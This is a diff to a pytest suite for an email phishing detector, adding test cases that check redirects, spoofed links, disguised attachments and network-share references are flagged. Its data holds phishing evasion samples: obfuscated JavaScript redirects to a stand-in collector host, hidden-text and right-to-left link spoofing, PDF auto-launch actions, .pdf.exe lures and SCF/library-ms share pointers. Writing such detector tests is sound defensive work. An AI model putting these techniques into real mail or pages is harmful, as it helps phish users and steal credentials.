@@ -1,6 +1,7 @@
 """What a reader meets beside plain anchors, and honest mail that looks a little like it."""
 
 import base64
+import gzip
 import io
 import json
 import plistlib
@@ -19,6 +20,7 @@ URL = "https://collector.example/a"
 PACKED = base64.b64encode(URL.encode()).decode()
 LURE = f'<a href="{URL}">https://www.example.com/</a>'
 ARTICLE = "<p>" + "Green tea is steamed, and black tea is left to darken. " * 20
+WORD = {"[Content_Types].xml": "<Types/>", "word/document.xml": "<document/>"}
 MISMATCH, REDIRECT = [("text-mismatch", URL)], [("auto-redirect", URL)]
 
 
@@ -61,6 +63,11 @@ def pdf_of(catalog="", page=""):
         "style='color:#fff'",
         "style='display:inline-block;max-width:0;overflow:hidden'",
         "style='position:absolute;left:-9999px'",
+        "style='mso-hide:all'",
+        "style='visibility:collapse'",
+        "style='color:#00000000'",
+        "style='display:inline-block;transform:scale(0)'",
+        "style='display:inline-block;width:0;overflow-x:hidden'",
     ],
 )
 def test_hidden_text_does_not_excuse_a_link(hiding):
@@ -76,6 +83,13 @@ def test_hidden_text_does_not_excuse_a_link(hiding):
         f"<bdo dir=RTL><a href={URL}>moc.elpmaxe.www</a></bdo>",
         f"<a href={URL} style='direction:rtl;unicode-bidi:bidi-override'>moc.elpmaxe.www</a>",
         f"<a href={URL}>www.exa<b hidden> a b c d e f g </b>mple.com</a>",
+        f"<bdo dir=rtl><b><a href={URL}>moc.elpmaxe.www</a></b></bdo>",
+        f"<a href={URL}><b>www.example.com</b><font color=white>.collector.example</font></a>",
+        f"<a href={URL}>www.example.com<b style=font-size:0><i style=font-size:100%>.collector.example</i></b></a>",
+        f"<a href={URL}><b style=mso-hide:all>www.example.com</b><i hidden>.collector.example</i></a>",
+        f"<a href={URL}>www.example.com<title>.collector.example</title></a>",
+        f"<style>p,#x{{display:none}}i{{display:inline}}</style><a href={URL}>www.tea.com<i id=x>.collector.example",
+        f"<style>a{{top:{'1' * 5000}}}</style><a style='color:{'(' * 5000}' href={URL}>www.example.com</a>",
         f"<!--[if gte mso 9]>{LURE}<![endif]-->",
         f"<!--[if mso]><v:rect href='{URL}'><center>www.example.com</center></v:rect><![endif]-->",
         f"<object data='data:text/html;base64,{base64.b64encode(LURE.encode()).decode()}'></object>",
@@ -98,6 +112,14 @@ def test_what_is_shown_counts(link):
         r"<script>location = '\x68ttps://coll#ector.exa#mple/a'.replace(/#/g, '')</script>",
         f"<script>function go(to) {{ location = to }} setTimeout(() => go('{URL}'), 500)</script>",
         f"<script>addEventListener('load', function () {{ location = '{URL}' }})</script>",
+        f"<script>var l = window.location, d = atob; l.href = d('{PACKED}')</script>",
+        f"<script>var w = window, o = {{ a: {{ to: '{URL}' }} }}; w.location = new URL(o.a['to']).href</script>",
+        f"<script>location = {list(URL.encode())}.map(c => String.fromCharCode(c)).join('')</script>",
+        f"<script>var u = ''; ['{URL[:9]}', '{URL[9:]}'].forEach(p => u += p); location = u</script>",
+        f"<script>$(location).attr('href', '{URL}')</script>",
+        f"<script>var a = document.createElement('a'); a.href = '{URL}'; a.click()</script>",
+        f"<form action={URL}></form><script>document.forms[0].submit()</script>",
+        f"<details open ontoggle=\"location = '{URL}'\">",
         f"<body onload=go()><script>function go() {{ location = '{URL}' }}</script>",
         f"<img src=x onerror=\"location=atob('{PACKED}')\">",
         f"<script>eval(atob('{base64.b64encode(f'location = {URL!r}'.encode()).decode()}'))</script>",
@@ -109,9 +131,24 @@ def test_a_page_that_sends_its_reader_on(page):
     assert warnings(mail(a_svg=page) if page.startswith("<svg") else mail(a_html=page)) == REDIRECT
 
 
-def test_a_script_that_cannot_be_worked_out_is_no_all_clear():
-    assert warnings(mail(a_html="<script>location = decode(secret)</script>")) == [("auto-redirect", "")]
-    assert "could not be worked out" in problems(mail(a_html="<script>self[f(1)][f(2)] = f(3)</script>"))[0]
+@pytest.mark.parametrize("text", ["", ARTICLE], ids=["bare", "long"])
+@pytest.mark.parametrize(
+    "script", ["location = decode(secret)", "u = ''; for (i = 0; i < 9; i++) u += 'abc'[i]; location = u"]
+)
+def test_a_redirect_to_an_address_that_cannot_be_worked_out(script, text):
+    assert warnings(mail(a_html=f"<script>{script}</script>{text}")) == [("auto-redirect", "")]
+
+
+@pytest.mark.parametrize(
+    "page",
+    [
+        "<script>self[f(1)][f(2)] = f(3)</script><a href=/>Home</a>",
+        "<script>document.write(f(1))</script><button>Wait</button>",
+        "<script src=//collector.example/a.js></script><input type=hidden><a href=#>Wait</a>",
+    ],
+)
+def test_a_script_that_cannot_be_worked_out_is_no_all_clear(page):
+    assert "could not be worked out" in problems(mail(a_html=page))[0]
 
 
 @pytest.mark.parametrize(
@@ -121,6 +158,12 @@ def test_a_script_that_cannot_be_worked_out_is_no_all_clear():
         f"<script>button.addEventListener('click', () => location = '{URL}')</script><a href=/>Home</a>",
         f"<script>if (top != self) top.location = self.location; if (isPhone) location = '{URL}'</script>{ARTICLE}",
         f"<script>// location = '{URL}'\nvar here = location.href, place = {{ location: '{URL}' }}</script>{ARTICLE}",
+        "<script>if (top != self) top.location = self.location.href</script><a href=/>Home</a>",
+        "<script>if (a) location = location.href.replace('http:', 'https:')</script><a href=/>Home</a>",
+        "<script>if (a) location.replace('https://' + location.host + location.pathname)</script><a href=/>Home</a>",
+        f"<script>(() => {{ if (!a) return; location = a.to }})()</script>{ARTICLE}",
+        f"<noscript><meta http-equiv=refresh content='0;url={URL}'></noscript>{ARTICLE}",
+        f"<script>document.write(new Date().getFullYear()); window.print()</script>{ARTICLE[:120]}",
         f"<meta http-equiv=refresh content='1800;url={URL}'>",
         "<a href='https://example.com/' style='color:#fff'><span style='color:#fff'>example.com</span></a>",
         "<a href='https://example.com/'>www.exa<span hidden>xx</span>mple.com</a>",
@@ -135,7 +178,7 @@ def test_an_honest_page_is_quiet(page):
 def test_a_password_is_a_warning_in_a_message_and_a_note_in_a_saved_page():
     form = f"<form action={URL}><input type=PASSWORD></form>"
     assert warnings(mail(form)) == warnings(mail(a_tar=tar_of(a_html=form.encode()))) == [("password-form", URL)]
-    assert warnings(mail(a_html="<input type=password>")) == [("password-form", "")]
+    assert warnings(mail(a_html="<input type=p&#97;ssword>")) == [("password-form", "")]
     assert warnings(form) == []
 
 
@@ -165,6 +208,9 @@ def test_a_share(address):
         ({"invoice_PDF   _html": b"<p>Tea"}, "is named like a .pdf file, but is a .html file"),
         ({"scan_pdf": b"MZ\0\0"}, "is labelled .pdf, but is a program"),
         ({"voice": (b"<html>Tea", "audio/wav")}, "is labelled audio/wav, but is a web page"),
+        ({"a_png": "<h1>Tea".encode("utf-16")}, "is labelled .png, but is a web page"),
+        ({"a_png": b" " * 9000 + b"Tea <script>a</script>"}, "is labelled .png, but is a web page"),
+        ({"a_html": "<a download=a.pdf.exe>A</a>"}, "offers a file that is named like a .pdf file, but is a .exe file"),
         ({"a_tar": tar_of(photo_jpg_scr=b"x")}, "is named like a .jpg file, but is a .scr file"),
     ],
 )
@@ -178,6 +224,7 @@ def test_a_disguised_attachment(tmp_path, attachment, how):
     [
         (f"/OpenAction<</S/U#52I/U#52I({URL})>>", "", "auto-redirect"),
         (f"/OpenAction<</S/JavaScript/JS(app.launchURL\\('{URL}'\\))>>", "", "auto-redirect"),
+        (f"/OpenAction<</S/JavaScript/JS(this.submitForm\\({{cURL: '{URL}'}}\\))>>", "", "auto-redirect"),
         ("", f"/AA<</O<</S/URI/URI({URL})>>>>", "auto-redirect"),
         ("", f"/Annots[<</Subtype/Widget/MK<</CA(www.example.com)>>/A<</S/URI/URI({URL})>>>>]", "text-mismatch"),
     ],
@@ -211,6 +258,53 @@ def test_what_is_not_read_is_named_and_is_no_all_clear(content):
     result = run("audit", stdin=mail(secret_bin=content))
     assert (result.exit_code, "secret.bin" in result.stderr) == (2, True)
     assert run("audit", stdin=mail(LURE, secret_bin=content)).exit_code == 1
+
+
+@pytest.mark.parametrize(
+    ("attachment", "why"),
+    [
+        ({"a_vbs": b"Run(x)"}, "is a script"),
+        ({"a_tar": tar_of(a_js=b"run(x)")}, "is a script"),
+        ({"a_asc": b"-----BEGIN PGP MESSAGE-----\n\nabc"}, "encrypted with PGP"),
+        ({"a_png": (b"\1\2\3\0" * 50, "image/png")}, "is damaged or something else"),
+    ],
+)
+def test_what_only_seems_read_is_named(attachment, why):
+    (problem,) = problems(mail(**attachment))
+    assert why in problem
+
+
+def test_what_honest_programs_attach_is_quiet():
+    files = {
+        "headers": (b"From: ann@example.com\nContent-Type: multipart/mixed; boundary=b\n", "text/rfc822-headers"),
+        "image001_emz": gzip.compress(b"\1\0\0\0".ljust(40, b"\0") + b" EMF\0\0\1\0"),
+        "smime_p7s": b"0\x80\x06\x09\x2a\x86\x48\x86\xf7\x0d\x01\x07\x02\xa0\x80\2\1\1\0\0",
+        "docs_tar": tar_of(**{"docs/api_txt_html": b"<p>Tea"}),
+    }
+    assert (warnings(mail(**files)), problems(mail(**files))) == ([], [])
+
+
+@pytest.mark.parametrize(
+    "message",
+    [
+        mail(r"<p>See \\share.example\plans\a.docx."),
+        b"From: ann@example.com\nSubject: Tea\n\n" + rb"See \\share.example\plans, or \\printer\tray.",
+        mail(a_scf="[Shell]\rIconFile=" + r"\\share.example\a.ico"),
+        mail(**{"a_library-ms": r'<?xml version="1.0"?><library><url>\\share.example\a</url></library>'}),
+    ],
+    ids=["html", "text", "scf", "library"],
+)
+def test_a_share_that_is_no_anchor(message):
+    assert [code for code, _ in warnings(message)] == ["network-share"]
+
+
+@pytest.mark.parametrize("beside", [{"__MACOSX/._a.html": LURE}, {"a.html": LURE} | WORD], ids=["macos", "word"])
+def test_an_archive_cannot_hide_a_page(beside):
+    data = io.BytesIO()
+    with zipfile.ZipFile(data, "w") as archive:
+        for name, content in beside.items():
+            archive.writestr(name, content)
+    assert warnings(mail(a_zip=data.getvalue())) == MISMATCH
 
 
 def test_the_files_that_a_system_leaves_in_an_archive_do_not_count():
@@ -248,6 +342,11 @@ def test_a_lookalike_says_what_it_imitates_and_how(host, how):
     ("text", "defanged"),
     [
         ("HTTPS://a.b.example:8/c.d?u=http://e.example", "hxxPS://a[.]b[.]example:8/c.d?u=hxxp://e[.]example"),
+        ("Pay_https:/a.example/www.b.example", "Pay_hxxps:/a[.]example/www[.]b[.]example"),
+        (
+            "...www.a.example ?u=https%253A%252F%252Fb.example",
+            "...www[.]a[.]example ?u=hxxps%253A%252F%252Fb[.]example",
+        ),
         ("shows www.example.com, in a.eml.", "shows www[.]example[.]com, in a.eml."),
         (
             r"mailto:ann@example.com \\10.0.0.1\a 10.0.0.2",
